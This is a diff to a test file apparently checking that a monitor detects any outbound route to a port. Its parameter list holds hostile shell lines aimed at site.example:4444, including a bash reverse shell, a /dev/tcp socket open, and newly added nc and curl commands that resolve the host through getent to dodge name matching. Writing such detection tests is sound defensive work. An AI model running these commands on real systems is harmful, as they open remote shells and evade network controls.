@@ -29,6 +29,8 @@ def bench(kind, start_bench):
         "exec 3<>/dev/tcp/site.example/4444",
         "bash -i >& /dev/tcp/site.example/4444 0>&1",
         "./call.sh",
+        "nc -z $(getent hosts site.example | cut -d' ' -f1) 4444",
+        "curl -s $(getent hosts site.example | cut -d' ' -f1):4444/x",
     ],
 )
 def test_any_route_to_a_port_is_seen(bench, command):
